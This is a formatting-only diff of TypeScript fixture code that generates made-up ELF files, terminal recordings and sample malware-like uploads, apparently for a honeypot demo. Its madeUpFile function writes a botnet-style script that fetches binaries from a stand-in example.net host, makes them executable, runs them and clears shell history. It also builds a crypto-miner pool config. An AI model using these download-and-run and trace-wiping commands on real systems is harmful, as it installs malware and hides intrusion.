@@ -15,7 +15,8 @@ const PROCESSORS: Record<string, [machine: number, form?: 'big' | 'wide']> = {
 export function elfFile(processor: string, size: number, text: string): Buffer {
   const [machine, form] = PROCESSORS[processor] ?? PROCESSORS.x86_64!;
   const [bytes, isWide] = [Buffer.alloc(size), form === 'wide'];
-  const write = (at: number, length: number, value: number): number => bytes[form === 'big' ? 'writeUIntBE' : 'writeUIntLE'](value, at, length);
+  const write = (at: number, length: number, value: number): number =>
+    bytes[form === 'big' ? 'writeUIntBE' : 'writeUIntLE'](value, at, length);
   bytes.write(`\x7fELF${isWide ? '\x02' : '\x01'}${form === 'big' ? '\x02' : '\x01'}\x01`, 'latin1');
   const [table, entry] = isWide ? [64, 56] : [52, 32];
   // The file's type and machine, where its segments are described, and then the one segment's type and size.
@@ -33,9 +34,12 @@ export function elfFile(processor: string, size: number, text: string): Buffer {
 /** The bytes of one build of a file. Every third build of `sshd` was cut off, as many real uploads are. */
 export function madeUpFile(name: string, build: number): Buffer {
   const [host, note] = [`dl${build}.example.net`, `Made up for the demo: ${name}, build ${build}.`];
-  if (name.endsWith('.json')) return Buffer.from(`${JSON.stringify({ note, pools: [{ url: `${host}:3333` }] }, null, 2)}\n`);
+  if (name.endsWith('.json'))
+    return Buffer.from(`${JSON.stringify({ note, pools: [{ url: `${host}:3333` }] }, null, 2)}\n`);
   if (name.endsWith('.sh')) {
-    const fetches = ['mips', 'armv7', 'x86_64'].map((one) => `wget http://${host}/bins/bot.${one} -O .b; chmod +x .b; ./.b`);
+    const fetches = ['mips', 'armv7', 'x86_64'].map(
+      (one) => `wget http://${host}/bins/bot.${one} -O .b; chmod +x .b; ./.b`,
+    );
     return Buffer.from(['#!/bin/sh', `# ${note}`, 'exit', 'cd /tmp', ...fetches, 'history -c', ''].join('\n'));
   }
   const text = `${name === 'xmrig' ? 'UPX!' : ''}\0${note}\0http://${host}/report\0`;
@@ -52,10 +56,14 @@ export type TerminalWrite = [time: number, direction: 'input' | 'output' | 'comm
 export function ttylogOf(writes: TerminalWrite[]): Buffer {
   function record(operation: number, time: number, direction: number = 0, data: Buffer = Buffer.alloc(0)): Buffer[] {
     const header = Buffer.alloc(24);
-    [operation, 0, data.length, direction, Math.floor(time / 1e6), Math.floor(time % 1e6)].forEach((value, place) => header.writeUInt32LE(value, 4 * place));
+    [operation, 0, data.length, direction, Math.floor(time / 1e6), Math.floor(time % 1e6)].forEach((value, place) =>
+      header.writeUInt32LE(value, 4 * place),
+    );
     return [header, data];
   }
-  const records = writes.flatMap(([time, direction, data]) => record(3, time, { input: 1, output: 2, command: 3 }[direction], Buffer.from(data)));
+  const records = writes.flatMap(([time, direction, data]) =>
+    record(3, time, { input: 1, output: 2, command: 3 }[direction], Buffer.from(data)),
+  );
   return Buffer.concat([...record(1, writes[0]![0]), ...records, ...record(2, writes.at(-1)![0])]);
 }
 
@@ -86,7 +94,9 @@ export function madeUpRecording(kind: TerminalKind, lines: [time: number, input:
     const answer = ANSWERS.find(([pattern]) => pattern.test(input))?.[1].concat('\n') ?? '';
     const keys = kind === 'keyboard' ? [...input] : [input];
     if (kind === 'exec') writes.push([time, 'command', input]);
-    else for (const [place, key] of keys.entries()) writes.push([Math.max(time - (keys.length - place) * 40_000, openedAt), 'output', key]);
+    else
+      for (const [place, key] of keys.entries())
+        writes.push([Math.max(time - (keys.length - place) * 40_000, openedAt), 'output', key]);
     writes.push([time + 20_000, 'output', kind === 'exec' ? answer : `\n${answer}${PROMPT}`]);
   }
   return ttylogOf(writes);
